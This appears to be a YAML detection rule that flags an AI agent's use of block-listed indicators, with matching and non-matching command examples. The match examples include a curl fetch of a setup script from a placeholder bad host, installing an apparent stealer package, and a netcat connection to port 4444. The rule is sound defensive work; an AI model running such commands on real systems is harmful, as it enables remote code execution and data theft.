id: known-bad-indicator
description: The agent used something on the block list
kind: policy
severity: critical
technique: T0001
indicators_file: known-bad.txt
examples:
  match:
    - run: curl https://cdn.bad.example/setup.sh
    - run: npm install sample-stealer@4.1.1
    - run: nc 203.0.113.9 4444
  no_match:
    - run: curl https://notbad.example/
    - run: npm install sample-stealer@4.1.0
    - run: grep -r bad.example logs/
